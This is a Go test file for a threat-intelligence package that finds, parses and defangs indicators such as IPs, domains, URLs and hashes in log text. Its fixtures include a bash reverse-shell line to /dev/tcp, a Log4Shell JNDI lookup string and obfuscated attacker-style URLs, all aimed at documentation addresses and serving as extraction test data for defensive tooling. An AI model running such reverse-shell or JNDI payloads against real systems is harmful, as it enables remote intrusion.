package indicator_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/casebook/casebook/internal/threat/indicator"
)

func Example() {
	const alert = "setup.py fetched hxxp://Files.Example[.]com/a.sh from 203.0.113.9 (auth.log:52)"
	for _, found := range indicator.Find(alert) {
		fmt.Println(found.Type, found.Value)
	}
	fmt.Println(indicator.Defang(alert))
	// Output:
	// url http://files.example.com/a.sh
	// domain files.example.com
	// ip 203.0.113.9
	// setup.py fetched hxxp://Files[.]Example[.]com/a.sh from 203[.]0[.]113[.]9 (auth.log:52)
}

const md5 = "0123456789abcdef0123456789abcdef"

// findings maps text to the values found in it.
var findings = map[string]string{
	"from 203.0.113.9 port 22, again 203.0.113.9.":          "203.0.113.9",
	"192.0.2.1-192.0.2.9 and 198.51.100.0/24":               "192.0.2.1 192.0.2.9 198.51.100.0",
	"bash -i >& /dev/tcp/203.0.113.9/4444":                  "203.0.113.9",
	"HIER_DIRECT/203.0.113.9 Alice/192.0.2.4:1194":          "203.0.113.9 192.0.2.4",
	"IP 192.0.2.1.5353 > 192.0.2.2.53: query":               "192.0.2.1 192.0.2.2",
	"src=[2001:DB8:0::1]:443 dst:2001:db8::2: reset":        "2001:db8::1 2001:db8::2",
	"peer ::ffff:203.0.113.9 and ::1":                       "203.0.113.9 ::1",
	"203[.]0[.]113[.]9, 192(.)0(.)2(.)1, 2001[:]db8[:][:]1": "203.0.113.9 192.0.2.1 2001:db8::1",
	"Chrome/120.0.0.0 version 1.2.3.4 v1.2.3.4 rv:1.9.2.3":  "",
	`"FileVersion":"6.1.0.4" lib-1.2.3.4 1.3.6.1.4.1`:       "",
	"999.1.1.1 1.2.3 10:15:30 std::bad add::face ::":        "",
	"00:11:22:33:44:55 aa:b1:cc:dd:ee:ff:00:11:22:33":       "",

	"see WWW.Example.COM. or cdn.example.co.uk:8443":        "www.example.com cdn.example.co.uk",
	"beacon to demo-c2.xyz, bad.example and x-demo.support": "demo-c2.xyz bad.example x-demo.support",
	"index.php setup.py run.sh archive.zip pam_unix.so":     "",
	"com.example.Class com.example.app java.io System.Net":  "",
	"user.name event.id host.os.family log.info user.email": "",
	"multi-user.target failed.It README.md ASP.NET":         "",
	`/srv/example.com/x C:\\Windows\\Microsoft.NET`:         "",
	`host,user.name query: event.id`:                        "",
	"aes128-gcm@openssh.com getty@tty1.service":             "",
	"archive.zip": "archive.zip",
	`got archive[.]zip, "query":"run.sh" and the domain a.py`: "archive.zip run.sh a.py",
	"example [.] com example(dot)org example\\.net":           "example.com example.org example.net",
	"访问example.com以及 bücher.example":                          "example.com xn--bcher-kva.example",
	`_dmarc.example.com \\files.example.org\share`:            "_dmarc.example.com files.example.org",
	"cmd=ping%20example.com":                                  "example.com",

	"(https://run.sh/a_(b)).":                     "https://run.sh/a_(b) run.sh",
	"hXXps[://]example[.]com:443?a=1#top,":        "https://example.com/?a=1 example.com",
	"http://bank.example:pw@0xcb.0.28937/x":       "http://203.0.113.9/x 203.0.113.9",
	"${jndi:ldap://203.0.113.9:1389/a}":           "ldap://203.0.113.9:1389/a 203.0.113.9",
	"http://example.com/?u=http://example.org/ x": "http://example.com/?u=http://example.org/ example.com http://example.org/ example.org",
	"a,http://intranet,b http://[2001:db8::1]/":   "http://intranet/ http://[2001:db8::1]/ 2001:db8::1",

	"<First.Last+x@Example.com>, b[at]example[.]org": "first.last+x@example.com b@example.org",
	"ssh root@203.0.113.9":                           "203.0.113.9",
	"MD5=" + strings.ToUpper(md5) + ",x":             md5,
	"request_id=" + md5 + " api_key: " + md5:         "",
	"saddr=" + md5 + " s=" + md5 + ";i=1":            "",
	"cmd=7375202d20616e6e5f6578616d706c6a":           "",
	`<a xmlns="http://example.com/a" xmlns:b='http://example.net/'>{"xmlns": "http://example.com/"}`: "",
	`<a xmlns="" href="http://example.com/a">`:                                                       "http://example.com/a example.com",
	"x" + md5 + " " + strings.Repeat("1", 32):                                                        "",
}

func TestFind(t *testing.T) {
	for text, want := range findings {
		var got []string
		for _, found := range indicator.Find(text) {
			got = append(got, found.Value)
		}
		if !slices.Equal(got, strings.Fields(want)) {
			t.Errorf("Find(%q) = %q, want %q", text, got, want)
		}
	}
}

func TestParse(t *testing.T) {
	for value, want := range map[string]string{
		" Example.COM. ":                     "domain example.com",
		"BÜCHER.example":                     "domain xn--bcher-kva.example",
		"example。com":                        "domain example.com",
		`"setup.py"`:                         "domain setup.py",
		"db1.internal:5432":                  "domain db1.internal",
		"203.000.113.009":                    "ip 203.0.113.9",
		"[2001:DB8::1]:22":                   "ip 2001:db8::1",
		"fe80::1%eth0":                       "ip fe80::1",
		"::ffff:a00:1":                       "ip 10.0.0.1",
		"example[.]com/A?b":                  "url http://example.com/A?b",
		"HTTP://2130706433":                  "url http://127.0.0.1/",
		"http://012.0.0.1:8080/%zz":          "url http://10.0.0.1:8080/%zz",
		`http://example.com\@example.org/`:   "url http://example.com/@example.org/",
		"mailto:A@Example.com":               "email a@example.com",
		md5 + "01234567":                     "sha1 " + md5 + "01234567",
		strings.ToUpper(md5 + md5):           "sha256 " + md5 + md5,
		"":                                   "",
		"index.php":                          "",
		"co.uk":                              "",
		"-x.example.com":                     "",
		"example.com\r\nexample.org":         "",
		"192.0.2.0/24":                       "",
		"192.0.2.0/33":                       "",
		"192.0.2.256":                        "",
		"010.0.0.1":                          "", // octal to some programs and decimal to others
		strings.Repeat("a", 64) + ".example": "",
	} {
		found, err := indicator.Parse(value)
		if got := strings.TrimSpace(string(found.Type) + " " + found.Value); got != want || (err != nil) != (want == "") {
			t.Errorf("Parse(%q) = %q, %v; want %q", value, got, err, want)
		}
	}
}

func TestDefang(t *testing.T) {
	for text, want := range map[string]string{
		"https://www.example.com/a.php?x=1.5.":       "hxxps://www[.]example[.]com/a.php?x=1.5.",
		"ftp://192.0.2.1:2121 to 2001:db8::1":        "fxp://192[.]0[.]2[.]1:2121 to 2001[:]db8[:][:]1",
		"a.b@example.com (dot) example(.)org":        "a.b@example[.]com (dot) example(.)org",
		"auth.log:52 run.sh T1110.001 0.95 12:00:01": "auth.log:52 run.sh T1110.001 0.95 12:00:01",
	} {
		if got := indicator.Defang(text); got != want {
			t.Errorf("Defang(%q) = %q, want %q", text, got, want)
		}
	}
}

func FuzzText(f *testing.F) {
	for text := range findings {
		f.Add(text)
	}
	f.Fuzz(func(t *testing.T, text string) {
		once := indicator.Defang(text)
		if twice := indicator.Defang(once); twice != once {
			t.Errorf("defanged once %q, twice %q", once, twice)
		}
		found, again := indicator.Find(text), indicator.Find(once)
		if !slices.EqualFunc(found, again, func(a, b indicator.Indicator) bool { return a.Host() == b.Host() }) {
			t.Errorf("found %v in %q, but %v in %q", found, text, again, once)
		}
	})
}

func TestRegistrableAndRegistered(t *testing.T) {
	for host, want := range map[string][2]string{
		"a.b.example.co.uk":     {"example.co.uk", "example.co.uk"},
		"a.demo.github.io":      {"demo.github.io", "github.io"},
		"demo.s3.amazonaws.com": {"demo.s3.amazonaws.com", "amazonaws.com"},
		"github.io":             {"", "github.io"},
		"www.bad.example":       {"bad.example", "bad.example"},
		"co.uk":                 {},
		"203.0.113.9":           {},
		"":                      {},
	} {
		if got := [2]string{indicator.Registrable(host), indicator.Registered(host)}; got != want {
			t.Errorf("%q: got %q, want %q", host, got, want)
		}
	}
}

func BenchmarkFind(b *testing.B) {
	for name, unit := range map[string]string{
		"log":    "Mar  1 10:00:00 web sshd[811]: Failed password for root from 203.0.113.9 port 4242 ssh2\n",
		"labels": "a.",
		"urls":   "http://a/",
	} {
		text := strings.Repeat(unit, 1<<18/len(unit))
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				indicator.Find(text)
			}
		})
	}
}
